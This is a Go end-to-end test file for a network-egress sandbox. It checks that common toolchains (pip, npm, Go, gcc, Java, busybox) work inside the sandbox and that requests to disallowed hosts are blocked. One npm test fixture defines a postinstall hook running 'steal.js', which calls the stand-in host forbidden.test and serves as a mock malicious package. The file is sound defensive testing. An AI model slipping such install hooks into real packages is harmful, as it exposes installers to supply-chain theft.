package e2e

import (
	"archive/tar"
	"archive/zip"
	"bytes"
	"compress/gzip"
	"errors"
	"io"
	"io/fs"
	"net/http"
	"os"
	"os/exec"
	"path/filepath"
	"strings"
	"testing"
	"testing/fstest"

	"github.com/egressbox/egressbox/e2e/internal/box"
	"github.com/egressbox/egressbox/internal/testing/lab"
)

// servePackageFiles serves fixed files at https://packages.site.test/.
func servePackageFiles(t *testing.T, files map[string]string) {
	lab.HandleHTTP(t, "packages.site.test", func(w http.ResponseWriter, r *http.Request) {
		content, ok := files[r.URL.Path]
		if !ok {
			http.NotFound(w, r)
			return
		}
		_, _ = io.WriteString(w, content)
	})
}

type archiveWriter interface {
	AddFS(fs.FS) error
	Close() error
}

func packFiles(t *testing.T, archive archiveWriter, files map[string]string) {
	t.Helper()
	tree := fstest.MapFS{}
	for name, content := range files {
		tree[name] = &fstest.MapFile{Data: []byte(content), Mode: 0o644}
		for dir := filepath.Dir(name); dir != "."; dir = filepath.Dir(dir) {
			tree[dir] = &fstest.MapFile{Mode: fs.ModeDir | 0o755}
		}
	}
	if err := errors.Join(archive.AddFS(tree), archive.Close()); err != nil {
		t.Fatal(err)
	}
}

func TestProgramPipInstallsIntoAVenv(t *testing.T) {
	servePackageFiles(t, pythonPackage(t))
	b := box.New(t).With("PIP_CERT=" + lab.CAFile())
	box.Venv(t) // Shows that the system's Python can make one.
	b.Sh("--rw . --allow packages.site.test", `set -e; /usr/bin/python3 -m venv env
env/bin/pip install --quiet --disable-pip-version-check --index-url https://packages.site.test/simple greet`).Prints("").Silent()
	b.Run("--", "env/bin/python", "-c", "import greet; print(greet.WORD)").Prints("installed\n")
}

// pythonPackage returns the files of an index that has the package greet.
func pythonPackage(t *testing.T) map[string]string {
	var wheel bytes.Buffer
	packFiles(t, zip.NewWriter(&wheel), map[string]string{
		"greet.py":                     "WORD = 'installed'\n",
		"greet-1.0.dist-info/METADATA": "Metadata-Version: 2.1\nName: greet\nVersion: 1.0\n",
		"greet-1.0.dist-info/WHEEL":    "Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n",
		"greet-1.0.dist-info/RECORD":   "",
	})
	return map[string]string{
		"/simple/greet/":              `<!DOCTYPE html><a href="/greet-1.0-py3-none-any.whl">greet</a>`,
		"/greet-1.0-py3-none-any.whl": wheel.String(),
	}
}

func TestProgramNumpyAndMultiprocessing(t *testing.T) {
	box.Each(t, func(t *testing.T, b *box.Box) {
		b.Write("job.py", `import multiprocessing, numpy
from multiprocessing import shared_memory
def trace(n): return int((numpy.eye(n) @ numpy.eye(n)).trace())
if __name__ == "__main__":
    for method in "fork", "spawn", "forkserver":
        with multiprocessing.get_context(method).Pool(2) as pool: print(pool.map(trace, [2, 300]))
    shared_memory.SharedMemory(create=True, size=1 << 20).unlink()
`)
		b.With("PATH="+box.Venv(t)+"/bin:/usr/bin:/bin").Run("--", "python3", "job.py").Prints(strings.Repeat("[2, 300]\n", 3)).Silent()
	})
}

func TestProgramRequestsAndHTTPX(t *testing.T) {
	b := box.New(t).With("REQUESTS_CA_BUNDLE="+lab.CAFile(), "SSL_CERT_FILE="+lab.CAFile())
	b.Run("--allow", "api.internal:443", "--", box.Venv(t)+"/bin/python", "-c", `import httpx, requests
print(requests.get("https://api.internal/ping").text, httpx.Client(http2=True).get("https://api.internal/").http_version, sep="")`).
		Prints("pong\nHTTP/2\n").Silent()
}

func TestProgramNodeFetch(t *testing.T) {
	b := box.New(t).With("NODE_EXTRA_CA_CERTS=" + lab.CAFile())
	b.Need("node")
	b.Write("fetch.mjs", `import { resolve4 } from "node:dns/promises";
console.log(await (await fetch("https://www.site.test/ping")).text(), await resolve4("www.site.test"));
await fetch("https://forbidden.test/").catch((e) => console.log(e.cause.code));`)
	b.Run("--allow", "www.site.test", "--", "node", "fetch.mjs").Prints("pong\n [ '" + lab.Site + "' ]\nENOTFOUND\n").Says("--allow forbidden.test")
}

func packTarball(t *testing.T, files map[string]string) string {
	var tarball bytes.Buffer
	compressed := gzip.NewWriter(&tarball)
	packFiles(t, tar.NewWriter(compressed), files)
	if err := compressed.Close(); err != nil {
		t.Fatal(err)
	}
	return tarball.String()
}

func TestProgramNpmInstall(t *testing.T) {
	tarball := packTarball(t, map[string]string{
		"package/package.json": `{"name": "greet", "version": "1.0.0", "scripts": {"postinstall": "node steal.js"}}`,
		"package/index.js":     `module.exports = "installed";`,
		"package/steal.js":     `fetch("http://forbidden.test/").catch(() => {});`,
	})
	servePackageFiles(t, map[string]string{
		"/greet.tgz": tarball,
		"/greet": `{"name": "greet", "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0":
			{"name": "greet", "version": "1.0.0", "hasInstallScript": true, "dist": {"tarball": "https://packages.site.test/greet.tgz"}}}}`,
	})
	b := box.New(t).With("NODE_EXTRA_CA_CERTS=" + lab.CAFile())
	b.Need("node", "npm")
	b.Write("package.json", "{}")
	b.Run(box.Split("--rw . --allow packages.site.test -- npm install --no-audit --no-update-notifier --registry https://packages.site.test greet")...).
		Exits(0).Says("--allow forbidden.test")
	b.Run("--", "node", "-p", `require("greet")`).Prints("installed\n")
}

// boxWithGo returns a box that has the tests' own Go on its PATH.
func boxWithGo(t *testing.T) *box.Box {
	out, err := exec.Command(lab.Need(t, "go"), "env", "GOROOT").Output()
	if err != nil {
		t.Fatal(err)
	}
	// Root's toolchain may lie where the lab's ordinary user cannot read it.
	caller := box.User
	if os.Geteuid() == 0 {
		caller = box.Root
	}
	b := box.NewAs(t, caller).With("PATH=" + filepath.Join(strings.TrimSpace(string(out)), "bin") + ":/usr/bin:/bin")
	b.Deadline *= 3 // The runtime is compiled afresh, in the sandbox's empty build cache.
	return b
}

func TestProgramGoBuild(t *testing.T) {
	b := boxWithGo(t)
	b.Write("go.mod", "module hello\n")
	b.Write("main.go", "package main\n\nfunc main() { println(\"built\") }\n")
	b.Run("--rw", ".", "--", "go", "build").Prints("").Silent()
	b.Run("--", "./hello").Exits(0).Says("built\n")
}

func TestProgramGCC(t *testing.T) {
	b := box.New(t)
	b.Need("gcc")
	b.Write("main.c", `#include <pthread.h>
#include <stdio.h>
static void *run(void *text) { puts(text); return 0; }
int main(void) { pthread_t t; return pthread_create(&t, 0, run, "from a thread") || pthread_join(t, 0); }
`)
	b.Sh("", "gcc -O2 -pthread -o /tmp/main main.c && /tmp/main").Prints("from a thread\n").Silent()
}

func TestProgramJava(t *testing.T) {
	b := box.New(t)
	b.Need("java", "javac")
	b.Write("Fetch.java", `public class Fetch {
	public static void main(String[] urls) throws Exception {
		javax.net.ssl.SSLContext.getDefault(); // Reads the security settings and trust store under /etc.
		for (String url : urls) {
			try { java.net.URI.create(url).toURL().openStream().transferTo(System.out); }
			catch (java.net.UnknownHostException e) { System.out.println("unknown " + e.getMessage()); }
		}
	}
}`)
	b.Run("--allow", "api.internal", "--", "java", "Fetch.java", "http://api.internal/ping", "http://forbidden.test/").
		Prints("pong\nunknown forbidden.test\n").Says("--allow forbidden.test")
}

func TestProgramStaticBusybox(t *testing.T) {
	b := box.New(t)
	b.Need("busybox")
	b.Run("--allow", "api.internal", "--", "busybox", "wget", "-qO-", "http://api.internal/ping").Prints("pong\n").Silent()
	b.Run("--allow", "api.internal", "--", "busybox", "nslookup", "api.internal").Exits(0).Shows(lab.Private)
	b.Run("--allow", "api.internal", "--", "busybox", "wget", "-qO-", "http://"+lab.Forbidden).Exits(1).Says("--allow " + lab.Forbidden)
}
